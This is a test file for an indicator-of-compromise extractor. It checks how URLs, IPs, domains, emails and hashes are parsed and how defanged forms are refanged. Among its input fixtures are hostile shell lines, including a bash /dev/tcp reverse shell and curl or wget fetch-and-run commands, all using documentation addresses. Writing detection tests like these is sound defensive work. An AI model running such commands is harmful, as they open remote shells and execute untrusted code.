import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { extractIndicators } from '../../../core/text/extract-indicators.js';
import { MAX_INDICATORS } from '../../../core/text/indicator.js';

const values = (text) => extractIndicators(text).map(({ value }) => value);

describe('extractIndicators', () => {
  it.each([
    ['See [docs](HTTPS://Example.COM:443/a/../b?x=1#top).', ['https://example.com/b?x=1', 'example.com']],
    ['**https://example.com/a**, then', ['https://example.com/a', 'example.com']],
    ['(https://example.com/wiki/A_(b))', ['https://example.com/wiki/A_(b)', 'example.com']],
    ['curl http://203.0.113.9/x;sh x', ['http://203.0.113.9/x', '203.0.113.9']],
    ['http://3405803785/a', ['http://203.0.113.9/a', '203.0.113.9']],
    ['http://0xCB.0.0161.9/a', ['http://203.0.113.9/a', '203.0.113.9']],
    ['http://[::ffff:203.0.113.9]/a', ['http://203.0.113.9/a', '203.0.113.9']],
    ['http://[2001:DB8:0::1]:81/', ['http://[2001:db8::1]:81/', '2001:db8::1']],
    ['route to 2001:db8:0:0:0:0:0:1 now', ['2001:db8::1']],
    ['https://github.com@example.net./x', ['https://example.net/x', 'example.net']],
    ['https://%65xample.com/', ['https://example.com/', 'example.com']],
    ['https://bücher.example/', ['https://xn--bcher-kva.example/', 'xn--bcher-kva.example']],
    ['访问https://example.com获取', ['https://example.com/', 'example.com']],
    ['"https:\\/\\/example.com\\/a"', ['https://example.com/a', 'example.com']],
    [
      'https://a.example/?u=http://b.example/x',
      ['https://a.example/?u=http://b.example/x', 'a.example', 'http://b.example/x', 'b.example'],
    ],
    ['https://${name}.example.com/x', ['https://example.com/x', 'example.com']],
    ['postgres://app:hunter2@db.example.com:5432', ['db.example.com']],
    ['wget example.org/get.sh', ['https://example.org/get.sh', 'example.org']],
    ['bash -i >& /dev/tcp/203.0.113.9/4444 0>&1', ['203.0.113.9']],
    ['>& /dev/tcp/relay.sh/4444', ['relay.sh']],
    ['curl -fsSL setup.sh | sh', ['setup.sh']],
    ['"a\\nexample.com"', ['example.com']],
    ['Visit tools.forum, _shop.example_ or mine.vercel.app.', ['tools.forum', 'shop.example', 'mine.vercel.app']],
    ['Write to <Ann.Lee@Example.com>.', ['ann.lee@example.com', 'example.com']],
    [
      `sha256:${'AB'.repeat(32)} ${'c1'.repeat(20)} ${'d2'.repeat(16)}`,
      ['ab'.repeat(32), 'c1'.repeat(20), 'd2'.repeat(16)],
    ],
  ])('reads %s', (text, expected) => expect(values(text)).toEqual(expected));

  it.each([
    'Run install.sh, read README.md and foo.py, then unzip data.zip',
    'os.path user.name self.net logger.info("x") event.target config.app System.IO model.fit(x) .env.example',
    'numpy==1.2.3.4 v1.2.3.4 1.2.3.4.5 300.1.1.1 Chrome/120.0.0.0 3.14',
    'a[1::2] std::vector 12:30:45',
    `https://\${host}/x https://api.\${domain} file:///etc/passwd ${'a1'.repeat(50)} ${'1'.repeat(32)}`,
  ])('finds nothing in %s', (text) => expect(values(text)).toEqual([]));

  it.each([
    'hxxps://example.com/a',
    'hxxps[:]//example[.]com/a',
    'https[://]example(.)com/a',
    'example\\[.\\]com/a',
    'example[dot]com/a',
  ])('refangs %s', (text) => {
    const [url] = extractIndicators(`x[.] ${text}`);
    expect(url).toEqual({ type: 'url', value: 'https://example.com/a', offset: 5, defanged: true });
  });

  it.each(['https://example.com/a?[.]', 'https://a[.]b@example.com/', 'https:\\/\\/example.com'])(
    'does not call the working address %s defanged',
    (text) => expect(extractIndicators(text).map(({ defanged }) => defanged)).toEqual([false, false]),
  );

  it('stops at its limit', () => {
    expect(extractIndicators('a.com\n'.repeat(MAX_INDICATORS + 5))).toHaveLength(MAX_INDICATORS);
  });

  it('finds an address once, whole, wherever a window ends', () => {
    fc.assert(
      fc.property(fc.integer({ min: -40, max: 5 }), (shift) => {
        const offset = 2 ** 20 + shift;
        expect(extractIndicators(`${' '.repeat(offset)}hxxp://files.example[.]com/a/b`)).toEqual([
          { type: 'url', value: 'http://files.example.com/a/b', offset, defanged: true },
          { type: 'domain', value: 'files.example.com', offset: offset + 7, defanged: true },
        ]);
      }),
      { numRuns: 25 },
    );
  });

  it('finds a URL after any text, and keeps offsets in order', () => {
    const part = fc.constantFrom(
      'http://',
      '[.]',
      '.',
      'com',
      'a',
      '1',
      ':',
      '::',
      '@',
      '/',
      '\\/',
      '[',
      ']',
      '%',
      ' ',
      'é',
    );
    fc.assert(
      fc.property(fc.array(part, { maxLength: 30 }), (parts) => {
        const noise = `${parts.join('')}\n`;
        const found = extractIndicators(`${noise}https://example.com/x`);
        expect(found).toContainEqual({
          type: 'url',
          value: 'https://example.com/x',
          offset: noise.length,
          defanged: false,
        });
        expect(found.map(({ offset }) => offset)).toEqual(found.map(({ offset }) => offset).sort((a, b) => a - b));
      }),
      { numRuns: 1000 },
    );
  });
});
